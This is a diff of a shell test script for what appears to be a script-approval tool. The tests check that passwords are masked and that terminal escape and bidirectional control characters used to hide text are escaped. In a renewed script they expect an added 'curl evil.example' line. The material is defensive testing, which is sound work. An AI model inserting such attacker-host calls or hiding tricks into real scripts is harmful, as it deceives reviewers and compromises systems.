@@ -22,7 +22,7 @@ first=$(ask db/payroll --script job.sh --job payroll-nightly)
 
 behaviour "the script is shown with its passwords masked and its control characters escaped"
 ok as olga show "$first"
-printed "     2 | PGPASSWORD='********' psql"
+printed "     2 | PGPASSWORD=******** psql"
 printed 'echo \u{00001b}[2K\u{00000d}hidden \u{00202e}'
 printed '    24 | echo step 20'
 for hidden in Xq7.aKw2z9 $'\e' $'\r'; do lacks out "$hidden"; done
@@ -52,7 +52,7 @@ renewal=$(quietly as ada request --renew "$first")
 ok as olga show "$renewal"
 printed '-   19 | echo step 15'
 printed '+   19 | curl evil.example'
-printed "+    2 | PGPASSWORD='********'"
+printed "+    2 | PGPASSWORD=********"
 lacks out 'echo step 8'
 lacks out Other.99zz
 
